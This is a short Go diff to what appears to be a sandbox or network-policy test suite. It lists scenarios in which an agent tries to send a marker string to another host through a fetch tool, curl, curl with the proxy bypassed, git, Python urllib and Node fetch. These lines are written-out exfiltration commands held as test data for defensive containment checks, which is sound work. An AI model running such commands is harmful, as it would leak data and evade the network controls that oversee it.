@@ -79,7 +79,7 @@ func sends() []scenario {
 	return []scenario{
 		{name: "send: fetch tool", policy: withAPI, do: func(_ *world, t *task) { t.fetch("POST", "http://{other}/", marker) }, effect: leaked},
 		by("curl", `curl -sS -d {marker} http://{other}/`),
-		by("curl round the proxy", `command curl -sS --noproxy '*' -d {marker} http://{other}/`),
+		by("curl round the proxy", `curl -sS --noproxy '*' -d {marker} http://{other}/`),
 		by("git", `git ls-remote http://{other}/{marker}`),
 		by("python's urllib", `python3 -c 'import urllib.request as r; r.urlopen("http://{other}/{marker}")'`),
 		by("node's fetch", `node -e 'fetch("http://{other}/{marker}").catch(e => console.log(e.message))'`),
